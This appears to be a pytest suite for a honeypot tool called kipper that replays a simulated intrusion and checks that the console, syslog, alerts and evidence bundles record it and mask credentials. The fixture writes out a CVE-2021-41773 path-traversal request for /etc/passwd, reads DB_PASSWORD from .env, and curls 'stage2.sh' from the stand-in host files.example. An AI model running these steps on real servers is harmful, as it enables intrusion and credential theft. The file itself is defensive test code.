"""One intrusion, as an analyst sees it in the terminal, the console and every output."""

import csv
import hashlib
import ipaddress
import json
import re
import subprocess

import pytest

from harness.browser import console_at
from harness.client import TLS13
from harness.host import wait_for
from harness.intruder import SHELL, Intruder
from harness.sinks import whole_lines
from harness.site import kipper
from harness.story import events, export, story
from harness.team import SERVER, fetch, sent_of

VISITOR, FORWARDED = "198.18.77.1", "198.18.77.200"
DROPPED = b"#!/bin/sh\necho dropped\n"
STEPS = [
    ("request", "/etc/passwd"),
    ("read", "/etc/passwd"),
    ("exec", "id"),
    ("read", "/.env"),
    ("write", "/tmp/tool.sh"),
    ("exec", "curl"),
    ("dns", "files.example"),
    ("connect", ":80"),
    ("sent", "GET /stage2.sh"),
    ("end", "the client closed"),
]


@pytest.fixture(scope="module")
def intrusion(team):
    site = team.site
    with Intruder(site, address=SERVER, source=VISITOR, tls=TLS13) as intruder:
        # An address in a header. In a proxy's header, it would keep the connection from moving.
        headers = [f"X-Visitor-Addr: {FORWARDED}", "X-Api-Key: stolen-key-1234"]
        passwd = intruder.connection.request(
            "GET /icons/.%2e/.%2e/.%2e/.%2e/etc/passwd", b"", headers
        )
        assert b"root:" in passwd.body
        assert "www-data" in intruder.run("id")
        team.password = re.search("DB_PASSWORD=(.*)", intruder.run(f"cat {site.dir}/.env"))[1]
        intruder.run(f"printf '{DROPPED.decode()}' >/tmp/tool.sh")
        forwarded = f"-H 'X-Forwarded-For: {FORWARDED}'"
        intruder.run(
            f"curl -s -u 'shop:{team.password}' {forwarded} http://files.example/stage2.sh"
        )
    return story(site, intruder.connection)


def assert_steps_in_order(lines):
    remaining = iter(lines)
    for kind, text in STEPS:
        assert any(re.search(rf"\b{kind} .*{re.escape(text)}", line) for line in remaining), (
            f"no {kind} {text} at its place in:\n" + "\n".join(lines)
        )


def tshark(capture, shown, *fields):
    options = ["-n", "-o", "tcp.check_checksum:TRUE", "-Y", shown, "-T", "fields"]
    command = ["tshark", "-r", "-", *options, *(f"-e{field}" for field in fields)]
    done = subprocess.run(command, input=capture, capture_output=True, check=True)
    return [line.split("\t") for line in done.stdout.decode().splitlines()]


def test_the_terminal_shows_every_step_in_order(team, intrusion):
    command = team.site.command
    assert (intrusion["severity"], intrusion["tls"]) == ("interaction", True)
    assert not {"lost_events", "lost_bytes", "missing"} & set(intrusion)
    assert_steps_in_order(command("incidents", "show", intrusion["id"]).stdout.splitlines())
    [ran] = [each["process"] for each in events(intrusion, "exec") if each["text"] == "id"]
    assert (ran["executable"], ran["parent_name"]) == ("/usr/bin/id", "sh")
    [written] = events(intrusion, "write")
    assert written["file"]["sha256"] == hashlib.sha256(DROPPED).hexdigest()

    replay = command("incidents", "replay", intrusion["id"], "--speed=0").stdout
    said = ["> X-Api-Key: stolen-key-1234", "< root:x:0", "> id\n", "< uid=", team.password]
    assert [replay.index(each) for each in said] == sorted(replay.index(each) for each in said)
    assert "/bin/sh; id; cat " in command("incidents", "list", "--severity=interaction").stdout


def test_filters_are_taken_as_people_type_them(team, intrusion):
    for typed in (
        ["--patch", "cve-2021-41773", "--source", f"{VISITOR}:443"],
        ["--source", "198.18.77.0/24", "--since", "7d", "--severity", "Interaction"],
        ["--text", "files.example/stage2.sh", "--outcome", " DECOY"],
    ):
        assert [each["id"] for each in team.site.incidents(*typed)] == [intrusion["id"]]
    assert team.site.incidents("--source=198.18.78.0/24") == []
    assert re.fullmatch(r"kipper version \d+\.\d+\.\d+\n", kipper("--version").stdout)


def test_routine_reads_do_not_crowd_out_the_intruders_own(team):
    with Intruder(team.site, source="127.0.8.1") as intruder:
        intruder.run("id; curl -s http://files.example/; cat /etc/hosts; wc -l </etc/group")
    told = story(team.site, intruder.connection)
    routine = {each["text"] for each in events(told, "read") if each.get("routine")}
    assert {"/etc/passwd", "/etc/resolv.conf"} <= routine
    shown = team.site.command("incidents", "show", told["id"]).stdout
    assert re.findall(r" read +(\S+)", shown) == ["/etc/hosts", "/etc/group"]
    assert re.search(r"Left out: \d+ routine reads", shown)


def test_a_honeytoken_lists_only_the_incidents_that_read_it(team, intrusion):
    def exported():
        rows = csv.DictReader(team.site.command("honeytokens", "export").stdout.splitlines())
        return next(row for row in rows if row["value"] == team.password)

    with Intruder(team.site, source="127.0.8.2") as intruder:
        intruder.run("true")
    story(team.site, intruder.connection)
    row = exported()
    assert (row["incidents"], row["read_in"]) == (intrusion["id"], "1")
    assert int(row["held_in"]) > 1
    for _ in range(21):
        with Intruder(team.site, source="127.0.8.3") as intruder:
            intruder.run(f"gzip <{team.site.dir}/.env")
    story(team.site, intruder.connection)
    row = wait_for(lambda: (each := exported())["read_in"] == "22" and each, "every read")
    assert len(row["incidents"].split()) == 20


def test_syslog_shows_every_step_in_order(team, intrusion):
    # The second has a threshold that the first steps were under when they happened.
    for server in (team.secured, team.plain):
        assert_steps_in_order([each["message"] for each in sent_of(intrusion, server.events)])
    headers = [header for header, _ in team.secured.messages()]
    assert ["1", "warning", "web-1", "kipper", "exec"] in headers
    wait_for(lambda: b" info web-1 kipper heartbeat " in b"".join(team.plain.raw()), "a heartbeat")
    wait_for(lambda: b'"heartbeat"' in b"".join(team.webhook.raw("/json")), "one at the webhook")


def test_the_console_shows_every_step_in_order(team, intrusion):
    with console_at(f"{team.console}&incident={intrusion['id']}") as page:
        steps = page.locator(".timeline li").all_inner_texts()
    assert_steps_in_order([" ".join(step.split()) for step in steps])
    with console_at(team.console) as page:
        overview = page.inner_text("body")
    assert all(each in overview for each in ("web-1", "CVE-2021-41773", VISITOR, "apache decoys"))


def test_the_console_is_read_only_and_behind_its_token(team, intrusion):
    url, token = team.console.split("#token=")
    own = [
        f"incidents/{intrusion['id']}{each}" for each in ("", "/timeline", "/messages/1", "/bundle")
    ]
    for path in ("status", "overview", "incidents", "sources", f"sources/{VISITOR}", *own):
        statuses = [fetch(f"{url}api/{path}", each)[0] for each in (token, None, token[:-1])]
        assert statuses == [200, 401, 401]
    assert fetch(f"{url}api/incidents/{intrusion['id']}", token, "DELETE")[0] == 405
    assert fetch(f"{url}api/incidents?source=nowhere", token)[0] == 400
    assert fetch(f"{url}api/incidents/none", token)[0] == 404


def test_an_alert_stands_alone(team, intrusion):
    def posted():
        return [event for body in team.webhook.bodies("/json") for event in body["events"]]

    alert = sent_of(intrusion, posted)[-1]
    assert (alert["url"]["domain"], alert["source"]["ip"]) == ("localhost", VISITOR)
    assert (alert["vulnerability"]["id"], alert["observer"]["name"]) == ("CVE-2021-41773", "web-1")
    assert alert["kipper"]["outcome"] == "decoy"
    assert "id" in alert["kipper"]["commands"]
    parts = ("localhost", VISITOR, "CVE-2021-41773", "outcome decoy", "ran `id`")
    wait_for(
        lambda: any(
            all(p in body["text"] for p in parts) for body in team.webhook.bodies("/slack")
        ),
        "the message for Slack",
    )


def test_credentials_are_stored_and_never_sent(team, intrusion):
    sent_of(intrusion, team.secured.events)
    sent_of(intrusion, lambda: map(json.loads, whole_lines(team.file)))
    sent = b"".join([*team.secured.raw(), team.file.read_bytes(), *team.webhook.raw("/json")])
    assert b"X-Api-Key: ***" in sent
    for credential in (team.password, "stolen-key-1234"):
        assert credential in json.dumps(events(intrusion, "request", "exec"))
        assert credential.encode() not in sent


def test_a_forms_password_is_masked_in_every_form(team):
    part = '--b\r\nContent-Disposition: form-data; name="user[password]"\r\n\r\nhunter4\r\n--b--'
    with team.site.connect(source="127.0.8.4") as connection:
        team.site.await_warm()
        query = "?user[password]=hunter2&user%5Bpassword%5D=hunter3"
        connection.request(SHELL + query, "echo; id")
        connection.request("POST /login", part)
        connection.request("POST /login", "<login><password>hunter5</password></login>")
    told = story(team.site, connection)
    assert set(re.findall(r"hunter\d", json.dumps(told))) == {f"hunter{n}" for n in range(2, 6)}
    logged = sent_of(told, lambda: map(json.loads, whole_lines(team.file)))
    posted = sent_of(told, lambda: [e for b in team.webhook.bodies("/json") for e in b["events"]])
    for sent in (logged, posted):
        assert "user[password]=***" in json.dumps(sent)
        assert "hunter" not in json.dumps(sent)


def test_the_bundle_holds_the_evidence(team, intrusion, tmp_path):
    files = export(team.site, intrusion)
    assert files["files/" + hashlib.sha256(DROPPED).hexdigest()] == DROPPED
    assert json.loads(files["incident.json"]) == intrusion
    assert hashlib.sha256(files["decoy.bin"]).hexdigest().encode() in files["SHA256SUMS"]
    shown = "http.request || http.response || dns.a"
    rows = tshark(files["capture.pcapng"], shown, "ip.src", "http.request.uri", "dns.qry.name")
    assert [uri for source, uri, _ in rows if source == VISITOR][:2] == [
        "/icons/.%2e/.%2e/.%2e/.%2e/etc/passwd",
        SHELL.split()[1],
    ]
    assert len(rows) == 2 * 6 + 1
    assert {"/stage2.sh", "files.example"} <= {cell for row in rows for cell in row}

    (tmp_path / "capture").write_bytes(files["capture.pcapng"])
    summary = json.loads(kipper("capture", "summary", "--json", tmp_path / "capture").stdout)
    visit, download = summary["flows"]
    [answer] = summary["dns_answers"]
    assert visit["client_bytes"] == len(files["client.bin"])
    assert (answer["name"], answer["value"] + ":80") == ("files.example.", download["server"])


@pytest.mark.parametrize("way", ["zero", "prefix"])
def test_an_anonymised_bundle_holds_no_address(team, intrusion, way):
    def found(files):
        reached = events(intrusion, "connect")[0]["destination"].split(":")[0]
        whole = b"".join(files.values())
        forms = [
            form
            for address in (VISITOR, SERVER, FORWARDED, reached)
            for form in (address.encode(), ipaddress.ip_address(address).packed)
        ]
        return [form in whole for form in forms].count(True)

    files = export(team.site, intrusion, "--anonymize", way)
    assert (found(export(team.site, intrusion)), found(files)) == (7, 0)
    shown = 'http.x_forwarded_for || http.request.line contains "X-Visitor-Addr" || tcp.checksum.status == 0 || tcp.analysis.lost_segment'
    [[source, lines, _], [_, _, again]] = tshark(
        files["capture.pcapng"], shown, "ip.src", "http.request.line", "http.x_forwarded_for"
    )
    forwarded = re.search(r"X-Visitor-Addr: ([\d.]+)", lines)[1]
    assert (source, again) == (json.loads(files["incident.json"])["source_ip"], forwarded)
    differing = int(ipaddress.ip_address(source)) ^ int(ipaddress.ip_address(forwarded))
    assert (source == "0.0.0.0", differing.bit_length()) == {
        "zero": (True, 0),
        "prefix": (False, 8),
    }[way]


@pytest.mark.parametrize(
    ("arguments", "cause"),
    [
        (["incidents", "list", "--since=yesterday"], "must be like 24h"),
        (["incidents", "list", "--severity=high"], "one of: probe, interaction, safety"),
        (["incidents", "watch", "--source=nowhere"], "not an IP address"),
        (["incidents", "replay", "none"], 'there is no incident "none"'),
        (["incidents", "hold", "none"], 'there is no incident "none"'),
        (["incidents", "export", "--patch=dotenv"], "no incident matches"),
        (["incidents", "list", "--patch=CVE-2021-4177"], "there is no honey-patch or trap"),
        (["incidents", "list", "--text=../"], "no letter or digit"),
        (["indicators", "export", "--format=xml"], "must be csv or stix"),
        (["incidents", "export", "--anonymize=some"], "one of: zero, prefix"),
        (["capture", "summary", __file__], "neither a pcap nor a pcapng"),
    ],
)
def test_bad_input_names_its_cause(team, arguments, cause):
    done = team.site.command(*arguments, check=False)
    assert done.returncode == 1
    assert cause in done.stderr
